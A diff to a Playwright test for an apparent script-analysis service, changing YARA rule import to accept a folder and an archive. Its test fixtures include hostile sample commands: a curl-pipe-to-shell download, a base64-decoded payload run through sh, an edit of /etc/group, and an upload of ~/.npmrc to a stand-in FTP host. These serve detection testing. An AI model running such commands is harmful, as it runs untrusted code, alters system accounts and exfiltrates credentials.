@@ -167,7 +167,7 @@ def test_the_other_pages(service, page):
     assert page.get_by_role("navigation", name="Main").inner_text().split() == ["History", "Rules", "Status", "API"]
 
 
-def test_a_stage_is_supplied_and_a_rule_is_tried_imported_and_applied(service, page):
+def test_a_stage_is_supplied_and_a_rule_is_tried_imported_and_applied(service, page, tmp_path):
     number = service.report(service.submit("curl -s https://next.example/2 | sh", "first.sh"))["id"]
     page.goto(f"/analyses/{number}")
     second = b"echo ZWNobyBtYXJrZXI= | base64 -d | sh; sed -i s/deploy/x/ /etc/group; curl -T ~/.npmrc ftp://a.example"
@@ -192,11 +192,18 @@ def test_a_stage_is_supplied_and_a_rule_is_tried_imported_and_applied(service, p
     expect(page.locator("#matches")).to_contain_text("Matched 1 of")
     look(page, "trial")
     page.get_by_role("link", name="Sets and import").click()
-    page.set_input_files("#import input[type=file]", file("site.yar", rule.encode()))
+    (folder := tmp_path / "site").mkdir()
+    for name, text in (("ours.yar", rule), ("broken.yar", "rule {"), ("README.md", "Our rules")):
+        (folder / name).write_text(text)
+    page.get_by_label("or a folder").set_input_files(folder)
     page.locator("#import select").select_option("medium")
     page.get_by_role("button", name="Import").click()
     page.wait_for_selector("text=Imported 1 rule as the set site")
+    expect(page.locator("pre")).to_contain_text("broken.yar, line 1")
     look(page, "sets")
+    page.get_by_label("or an archive").set_input_files(file("single.yar", b"rule never { condition: false }"))
+    page.get_by_role("button", name="Import").click()
+    page.wait_for_selector("text=Imported 1 rule as the set single")
     page.goto(staged)
     page.get_by_role("button", name="Rescore").click()
     expect(page.locator(".revisions")).to_contain_text("revision 1, malicious")
